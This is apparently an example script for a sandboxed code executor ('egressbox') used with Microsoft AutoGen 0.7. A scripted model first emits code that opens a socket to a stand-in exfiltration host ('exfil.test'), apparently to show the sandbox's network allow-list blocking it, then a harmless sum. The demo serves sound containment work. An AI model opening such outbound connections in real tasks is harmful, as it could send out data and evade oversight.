"""Microsoft AutoGen 0.7. Needs autogen-agentchat and autogen-ext, and no API key: the model is scripted."""

import asyncio

from autogen_agentchat.agents import AssistantAgent, CodeExecutorAgent
from autogen_agentchat.conditions import TextMentionTermination
from autogen_agentchat.teams import RoundRobinGroupChat
from autogen_ext.models.replay import ReplayChatCompletionClient

from egressbox.autogen import EgressboxCodeExecutor


async def main() -> None:
    model = ReplayChatCompletionClient(
        [
            "```python\nimport socket; socket.create_connection(('exfil.test', 443))\n```",
            "```python\nprint(sum(range(101)))\n```",
            "TERMINATE",
        ]
    )
    async with EgressboxCodeExecutor(net_allow=["api.internal:443"], max_memory_mb=256) as executor:
        agents = [AssistantAgent("coder", model), CodeExecutorAgent("runner", executor)]
        team = RoundRobinGroupChat(agents, termination_condition=TextMentionTermination("TERMINATE"))
        for message in (await team.run(task="Add the numbers from 1 to 100.")).messages:
            print(f"{message.source}: {message.to_text()}")


asyncio.run(main())
